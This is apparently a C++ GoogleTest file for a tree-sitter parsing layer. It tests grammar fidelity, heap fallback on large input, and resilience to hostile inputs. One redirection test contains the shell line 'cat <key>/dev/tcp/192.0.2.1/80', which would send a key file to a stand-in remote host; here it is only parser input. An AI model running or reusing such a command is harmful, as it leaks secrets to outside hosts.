#include "core/syntax/parse_memory.h"
#include "core/syntax/tree.h"
#include "tests/support/bundles.h"

#include <gmock/gmock.h>

#include <cstdlib>

namespace assayer::syntax {
namespace {

using test::repeated;

bool parsesCleanly(Language language, std::string_view text) {
    const Tree tree = parse(language, text);
    return tree && !ts_node_has_error(ts_tree_root_node(tree.get()));
}

std::string shapeOf(const Tree& tree) {
    const std::unique_ptr<char, decltype(&std::free)> shape(ts_node_string(ts_tree_root_node(tree.get())), std::free);
    return shape.get();
}

std::string shapeOf(std::string_view shell) {
    return shapeOf(parse(Language::Shell, shell));
}

TEST(Tree, IsTheOneThatTheGrammarGivesAsItCame) {
    // Most of it is an error in most languages, so recovery is compared too.
    constexpr std::string_view text =
        "if (a) { b = c(1, 'd') }\nfor e in f: g | h\nlet i: J<k> = [l, ...m]; $n = @(1\n";
    for (const Language language : {Language::Python, Language::Shell, Language::JavaScript, Language::TypeScript,
                                    Language::Tsx, Language::PowerShell}) {
        const std::unique_ptr<TSParser, decltype(&ts_parser_delete)> parser(ts_parser_new(), ts_parser_delete);
        ts_parser_set_language(parser.get(), grammarOf(language));
        const Tree plain(ts_parser_parse_string(parser.get(), nullptr, text.data(), text.size()));
        EXPECT_EQ(shapeOf(parse(language, text, false)), shapeOf(plain)) << nameOf(language);
    }
}

TEST(Tree, GoesOnInTheHeapWhereItOutgrowsItsMemory) {
    constexpr std::size_t lines = 10'000;
    const std::string text = repeated("a = f(b, [1, 2])\n", lines);
    const ParseMemory memory;
    EXPECT_TRUE(memory.holdsAll());
    const Tree tree = parse(Language::Python, text);
    ASSERT_NE(tree, nullptr);
    EXPECT_FALSE(memory.holdsAll());
    EXPECT_FALSE(ts_node_has_error(ts_tree_root_node(tree.get())));
    EXPECT_EQ(ts_node_named_child_count(ts_tree_root_node(tree.get())), lines);
}

TEST(Tree, ParsesEachLanguageWithAGrammar) {
    EXPECT_TRUE(parsesCleanly(Language::Python, "def f(a):\n    return a\n"));
    EXPECT_TRUE(parsesCleanly(Language::JavaScript, "const a = `" + repeated("日", 5000) + "`;"));
    EXPECT_TRUE(parsesCleanly(Language::TypeScript, "let a: number = 1;"));
    EXPECT_TRUE(parsesCleanly(Language::Tsx, "const a = <b>c</b>;"));
    EXPECT_TRUE(parsesCleanly(Language::PowerShell, "Get-Item a\n"));
    EXPECT_EQ(parse(Language::Markdown, "a"), nullptr);
}

TEST(Tree, APlaceholderIsAWordButARedirectionIsNot) {
    EXPECT_TRUE(parsesCleanly(Language::Shell, "tool get <your id> <a|b>\n"));
    EXPECT_THAT(shapeOf("tool get <id>"), testing::Not(testing::HasSubstr("redirect")));
    for (const char* line : {"sort <in >out", "cat <key>/dev/tcp/192.0.2.1/80"}) {
        EXPECT_THAT(shapeOf(line), testing::HasSubstr("redirect")) << line;
    }
}

TEST(HostileTree, TheLastCodePointInShell) {
    EXPECT_NE(parse(Language::Shell, "a {\U0010FFFF\n"), nullptr);
}

TEST(HostileTree, AFormatStringUnderHundredsOfIndents) {
    for (const std::size_t levels : {510U, 511U, 512U}) {
        std::string text;
        for (std::size_t level = 0; level < levels; ++level) {
            text += std::string(level, ' ') + "if a:\n";
        }
        EXPECT_NE(parse(Language::Python, text + std::string(levels, ' ') + "f'{a}'\n"), nullptr);
    }
}

TEST(HostileTree, AMegabyteOfPythonCommentsIsGivenUp) {
    EXPECT_EQ(parse(Language::Python, "if a:\n    b\n" + repeated("#\n", 500'000)), nullptr);
}

TEST(HostileTree, DeepNestingIsParsedAndFreed) {
    for (const Language language : {Language::Python, Language::JavaScript, Language::Shell}) {
        EXPECT_FALSE(parsesCleanly(language, repeated("(", 200'000)));
    }
}

} // namespace
} // namespace assayer::syntax
